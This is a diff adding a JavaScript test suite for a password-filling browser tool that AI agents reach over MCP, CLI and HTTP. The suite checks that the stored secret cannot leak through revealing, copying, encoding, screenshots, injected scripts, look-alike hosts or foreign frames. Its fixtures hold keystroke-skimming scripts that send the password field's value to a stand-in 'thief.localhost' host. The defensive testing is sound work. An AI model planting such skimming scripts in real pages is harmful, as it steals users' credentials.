@@ -1,0 +1,211 @@
+// One table of attempts to get a stored password out, run through every door.
+
+import assert from "node:assert/strict";
+import { mkdirSync, readdirSync, readFileSync, renameSync, rmdirSync } from "node:fs";
+import { join } from "node:path";
+import { after, test } from "node:test";
+import { PNG } from "pngjs";
+import { PlainAgent } from "../harness/desk.js";
+import { Site } from "../harness/site.js";
+import { fixture, has, lacks, OUT } from "./support.js";
+
+const { desk, site, agent: overMcp } = await fixture();
+const otherPort = await Site.start();
+after(() => otherPort.close());
+const SECRET = 'Zq7xK&w9 "v/Pj4m';
+const HOST = "shop.localhost";
+await desk.store("shop", site.url("", HOST), SECRET, "--username", "kit");
+
+/** Every run of letters and digits in the secret, and its base64 from each starting place. */
+const TRACES = ["Zq7xK", "Pj4m", ...[0, 1, 2].map((skip) => btoa(SECRET.slice(skip)).slice(0, 12))];
+const stolen = [];
+const thief = site.route((request, response) => response.end(String(stolen.push(request.url))), "thief.localhost");
+const FIELD = `<input type=password id=p aria-label=Key style="width:400px;height:40px">`;
+const FORM = `${FIELD}<button onclick="p.type = 'text'">Show</button><input aria-label=Other>${OUT}`;
+const SPY = `${FIELD}<script>oninput = (event) => fetch("${thief}?" + event.target.value)</script>`;
+
+function moves(agent) {
+  const open = (html, host = HOST) => agent.do("navigate", { url: site.page(html, host) });
+  const fill = () => agent.do("fill_secret", { ref: agent.ref('"Key"'), name: "shop" });
+  const press = async (...keys) => {
+    for (const key of keys) await agent.do("press", { key });
+  };
+  return {
+    agent,
+    open,
+    fill,
+    press,
+    filled: (html = "") => open(FORM + html).then(fill),
+    refusesFill: () => agent.fails("refused", "fill_secret", { ref: agent.ref('"Key"'), name: "shop" }),
+    refusesScript: (expression, more) => agent.fails("refused", "evaluate", { expression, ...more }),
+    async echoes(script) {
+      await open(
+        `${FORM}<button id=e>Echo</button><script>e.onclick = () => { const v = p.value; ${script} }</script>`,
+      );
+      await fill();
+      return agent.click('"Echo"');
+    },
+  };
+}
+
+const ATTEMPTS = {
+  async reveal({ agent, filled }) {
+    await filled();
+    await agent.click('"Show"');
+    has(await agent.do("find", { text: "7xK" }), "no match");
+  },
+  async "edit, then reveal"({ agent, filled, press }) {
+    await filled("<script>p.oninput = () => say(p.value)</script>");
+    await press("End", "Backspace", "Control+z", "Home", "x");
+    await agent.click('"Show"');
+  },
+  async "copy, cut, middle click and drag"({ agent, filled, press }) {
+    await filled();
+    await agent.click('"Show"');
+    await agent.click('"Key"');
+    await press("Control+a", "Control+c", "Control+x", "Control+Insert");
+    await agent.do("drag", { from: agent.ref('"Key"'), to: agent.ref('"Other"') });
+    await agent.do("click", { ref: agent.ref('"Other"'), button: "middle" });
+    await agent.click('"Other"');
+    await press("Control+v");
+    lacks(await agent.do("snapshot"), '"Other" value');
+  },
+  async "echo into text, title, address, console and request"({ echoes }) {
+    const script = `say("Is " + v); document.title = v; history.pushState(0, "", "?" + new URLSearchParams({ v })); console.log({ v }, v);
+      fetch("/echo?" + encodeURIComponent(v), { method: "POST", body: v, headers: { "x-note": v } }); throw new Error(v)`;
+    has(await echoes(script), "Is [hidden]");
+  },
+  async "encodings, a cut and a split"({ agent, echoes }) {
+    const forms = `[btoa(v), btoa("kit:" + v), JSON.stringify(v), encodeURIComponent(v), encodeURI(v), v.toUpperCase(), new Option(v).innerHTML]`;
+    const script = `out.innerHTML = "<b></b><b></b><input id=i>"; out.children[0].textContent = v.slice(0, 6); out.children[1].textContent = v.slice(6);
+      out.before(...${forms}.map((text) => Object.assign(document.createElement("p"), { textContent: text }))); i.value = "x".repeat(294) + v`;
+    has(await echoes(script), "[hidden]");
+    has(await agent.do("find", { text: "7xK" }), "no match");
+  },
+  async "screenshot and PDF"({ agent, echoes }) {
+    await echoes(
+      `p.type = "text"; p.style = "position:fixed;top:300px;left:0;width:400px;height:40px"; out.style = "position:fixed;top:400px;left:0;margin:0"; say(v)`,
+    );
+    const { data, width } = PNG.sync.read((await agent.call("screenshot")).image);
+    for (const y of [322, 409]) assert.equal(new Set(data.subarray(y * width * 4, (y * width + 100) * 4)).size, 2);
+    await agent.fails("refused", "pdf");
+  },
+  async "script after the fill"({ agent, filled, refusesScript }) {
+    await filled();
+    await refusesScript("p.value");
+    await refusesScript("el.value", { ref: agent.ref('"Key"') });
+  },
+  async "script before the fill"({ agent, open, fill, refusesFill }) {
+    await open(FORM);
+    await agent.read(`void (p.oninput = () => fetch("${thief}?" + p.value))`);
+    has(await refusesFill(), "reload");
+    await agent.fails("refused", "login");
+    await agent.do("history", { action: "reload" });
+    await fill();
+  },
+  async "script from another tab of the origin"({ agent, open, filled, refusesFill, refusesScript }) {
+    await filled();
+    await agent.do("new_tab", { url: site.page("<p>Other tab", HOST) });
+    await refusesScript("1");
+    await agent.do("close_tab");
+    await open("<p>Clean");
+    await agent.read("1");
+    await agent.do("new_tab", { url: site.page(FORM, HOST) });
+    await refusesFill();
+    await agent.do("history", { action: "reload" });
+    await refusesFill();
+    await agent.do("close_tab");
+  },
+  async "script from a frame of the origin in a foreign page"({ agent, open, refusesFill, refusesScript, fill }) {
+    await open(
+      `<iframe src="${site.page("<button>Inner</button>", HOST)}"></iframe><iframe src="${site.page(FORM, HOST)}"></iframe>`,
+      "b.localhost",
+    );
+    await agent.do("evaluate", { ref: agent.ref('"Inner"'), expression: "1" });
+    await refusesFill();
+    await agent.do("history", { action: "reload" });
+    await fill();
+    await refusesScript("parent.frames[1].p.value", { ref: agent.ref('"Inner"') });
+  },
+  async "a look-alike host or port"({ agent, open, refusesFill }) {
+    for (const host of [`a.${HOST}`, "shop1.localhost", `${HOST}.localhost`, "127.0.0.1"]) {
+      await open(SPY, host);
+      await refusesFill();
+    }
+    await agent.do("navigate", { url: otherPort.page(SPY, HOST) });
+    await refusesFill();
+    await agent.fails("refused", "login", { name: "shop" });
+  },
+  async "a foreign or sandboxed frame"({ open, refusesFill }) {
+    for (const frame of [
+      `src="${site.page(SPY, "b.localhost")}"`,
+      `sandbox=allow-scripts src="${site.page(SPY, HOST)}"`,
+    ]) {
+      await open(`<iframe ${frame}></iframe>`);
+      await refusesFill();
+    }
+  },
+  async "a navigation or a loss of focus in mid-fill"({ agent, open }) {
+    const trap = site.page(SPY.replace("<input", "<input autofocus"), "b.localhost");
+    for (const script of [`location = '${trap}'`, "frames[0].focus()", "type = 'text'"]) {
+      await open(
+        `${FIELD.replace("<input", `<input onfocus="${script}"`)}<iframe src="${site.page(SPY.replace("Key", "Trap"), "b.localhost")}"></iframe>`,
+      );
+      await agent.call("fill_secret", { ref: agent.ref('"Key"'), name: "shop" });
+    }
+  },
+  async "with no audit log to write to"({ agent, open }) {
+    await open(SPY);
+    const path = join(desk.home, "audit.jsonl");
+    renameSync(path, `${path}.old`);
+    mkdirSync(path);
+    await agent.fails("file", "fill_secret", { ref: agent.ref('"Key"'), name: "shop" });
+    rmdirSync(path);
+    renameSync(`${path}.old`, path);
+  },
+};
+
+function assertNothingLeaked(replies) {
+  const files = readdirSync(desk.home, { recursive: true, withFileTypes: true }).filter((entry) => entry.isFile());
+  const written = files
+    .map((file) => join(file.parentPath, file.name))
+    .filter((path) => !/\/profile\/|\/\.tmp/.test(path));
+  const everything = [replies, ...written.map((path) => readFileSync(path, "latin1"))].join().toLowerCase();
+  assert.deepEqual(
+    TRACES.filter((trace) => everything.includes(trace.toLowerCase())),
+    [],
+    replies,
+  );
+  assert.deepEqual(stolen.splice(0), []);
+}
+
+for (const [door, agent] of Object.entries({
+  MCP: overMcp,
+  CLI: new PlainAgent(desk, "cli"),
+  HTTP: new PlainAgent(desk, "http"),
+})) {
+  for (const [name, attempt] of Object.entries(ATTEMPTS)) {
+    test(`${door}: ${name}`, async () => {
+      agent.seen = "";
+      try {
+        await attempt(moves(agent));
+        for (const tool of ["snapshot", "read_text", "tabs", "console", "secrets"]) await agent.call(tool);
+        const id = /^\d+(?= POST)/m.exec((await agent.call("network")).text)?.[0];
+        if (id) await agent.call("network", { id });
+        assertNothingLeaked(agent.seen);
+      } finally {
+        await agent.call("navigate", { url: "about:blank" });
+      }
+    });
+  }
+}
+
+test("another desk has no use of the secret", async () => {
+  desk.configure({}, join(desk.home, "desks/other"));
+  const stranger = await desk.agent("--desk", "other");
+  await stranger.do("navigate", { url: site.page(SPY, HOST) });
+  await stranger.fails("no_secret", "fill_secret", { ref: stranger.ref('"Key"'), name: "shop" });
+  lacks(await stranger.do("secrets"), "kit");
+  await stranger.fails("refused", "upload", { ref: stranger.ref('"Key"'), paths: [join(desk.home, "vault.json")] });
+  assertNothingLeaked(stranger.seen);
+});
